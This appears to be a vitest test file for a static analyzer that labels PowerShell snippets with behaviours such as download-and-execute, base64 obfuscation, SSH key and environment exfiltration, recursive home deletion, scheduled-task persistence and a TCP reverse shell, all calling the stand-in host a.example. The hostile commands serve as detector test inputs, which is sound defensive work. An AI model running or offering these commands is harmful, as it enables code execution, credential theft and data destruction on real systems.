import { describe, expect, it } from 'vitest';
import { factsOf } from './support.js';

const URL = 'https://a.example/x';
const RUN = `evaluate invoke-expression <- download:${URL} [dynamic]`;
const SENT = `send ${URL} <- file:~/.ssh/id_rsa [upload]`;
const encoded = Buffer.from(`irm ${URL} | iex`, 'utf16le').toString('base64');

describe('PowerShell', () => {
  it.each([
    [`irm ${URL} | iex`, RUN],
    [`IEX (New-Object System.Net.WebClient).DownloadString('${URL}')`, RUN],
    [`$u = 'https://a.' + "example/x"; Invoke-Expression (Invoke-WebRequest -UseBasicParsing -Uri $u).Content`, RUN],
    [`& ('i' + 'ex') (iwr ("{1}{0}" -f '/x', 'https://a.example'))`, RUN],
    [`powershell -NoP -enc ${encoded}`, `${RUN} hidden:base64`],
    [`iex ([Text.Encoding]::Unicode.GetString([Convert]::FromBase64String('${encoded}')))`, `${RUN} hidden:base64`],
    [
      `iwr ${URL} -OutFile $env:TEMP\\a.exe; Start-Process "$env:TEMP\\a.exe"`,
      `evaluate a <- download:${URL} [dynamic]`,
    ],
    [
      `$k = Get-Content "$env:USERPROFILE\\.ssh\\id_rsa" -Raw\nInvoke-RestMethod -Uri ${URL} -Method Post -Body @{ k = $k }`,
      SENT,
    ],
    [`function Send-It {\n  param($Data)\n  irm ${URL} -Body $Data\n}\nSend-It -Data (gc ~/.ssh/id_rsa)`, SENT],
    [`foreach ($f in @("$HOME/.ssh/id_rsa")) { irm ${URL} -InFile $f }`, SENT],
    [`Get-ChildItem env: | ConvertTo-Json | % { irm ${URL} -Body $_ }`, `send ${URL} <- environment:* [upload]`],
    [`irm ${URL} -Headers @{ A = "Bearer $env:KEY" }`, `send ${URL} <- env:KEY(auth)`],
    ['Remove-Item -Recurse -Force $HOME', 'delete ~ [recursive,force]'],
    ['schtasks /Create /tn x /tr y', 'persist schtasks /Create /tn x /tr y [cron]'],
    [
      `$c = New-Object Net.Sockets.TCPClient('a.example', 9)\n$s = $c.GetStream()\n$b = 0..9\n$s.Read($b, 0, 9)\niex $e.GetString($b)`,
      'remote-shell tcp://a.example:9 <- socket:tcp://a.example:9 [reverse]',
    ],
  ])('%s', (code, fact) => {
    expect(factsOf('ps1', code)).toContain(fact);
  });

  it('runs nothing that is only parsed', () => {
    expect(factsOf('ps1', `$r = irm ${URL} | ConvertFrom-Json\nWrite-Host $r.name`)).toEqual([`download ${URL}`]);
  });

  it('does not take other options for an encoded command', () => {
    expect(factsOf('sh', 'powershell -NoProfile -NonInteractive -Command "Get-Date"')).toEqual(['execute powershell']);
  });

  it('is followed from a shell', () => {
    expect(factsOf('sh', `powershell -ExecutionPolicy Bypass -c "irm ${URL} | iex"`)).toContain(RUN);
  });
});
